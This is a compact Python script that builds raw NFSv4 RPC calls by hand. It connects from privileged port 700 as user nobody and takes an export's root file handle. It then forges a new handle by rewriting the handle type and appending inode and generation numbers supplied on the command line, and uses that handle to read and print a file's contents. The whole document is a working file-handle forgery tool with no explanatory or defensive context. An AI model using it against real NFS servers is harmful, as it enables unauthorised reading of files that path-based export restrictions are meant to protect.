"""Prints a file of an NFS 4 server by its handle: SERVER EXPORT INODE GENERATION PARENT PARENT_GENERATION."""

import socket
import struct
import sys

GETFH, LOOKUP, PUTFH, PUTROOTFH, READ = 10, 15, 22, 24, 25


def words(*numbers):
    return struct.pack(f">{len(numbers)}I", *numbers)


def opaque(data):
    return words(len(data)) + data + bytes(-len(data) % 4)


def compound(server, *operations):
    """The status, and the results. It asks as the user nobody."""
    caller = opaque(words(0) + opaque(b"test") + words(65534, 65534, 0))
    call = words(1, 0, 2, 100003, 4, 1, 1) + caller + words(0, 0) + words(0, 0, len(operations)) + b"".join(operations)
    server.sendall(words(len(call) | 1 << 31) + call)
    reader = server.makefile("rb")
    answer = reader.read(struct.unpack(">I", reader.read(4))[0] & ~(1 << 31))
    return struct.unpack_from(">I", answer, 24)[0], answer[36:]


address, export, *numbers = sys.argv[1:]
with socket.socket() as connection:
    connection.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", 1, 0))
    connection.bind(("", 700))
    connection.settimeout(120)
    connection.connect((address, 2049))
    status, results = compound(connection, words(PUTROOTFH), words(LOOKUP) + opaque(export.encode()), words(GETFH))
    assert status == 0, status
    root = results[28 : 28 + struct.unpack_from(">I", results, 24)[0]]
    # Linux's handle of the export, with the kind "inode and parent" in its fourth byte.
    handle = root[:3] + b"\x02" + root[4:] + struct.pack("<4I", *map(int, numbers))
    status, results = compound(connection, words(PUTFH) + opaque(handle), words(READ) + bytes(24) + words(100))
    print(f"error {status}" if status else results[24:].rstrip(b"\0").decode())
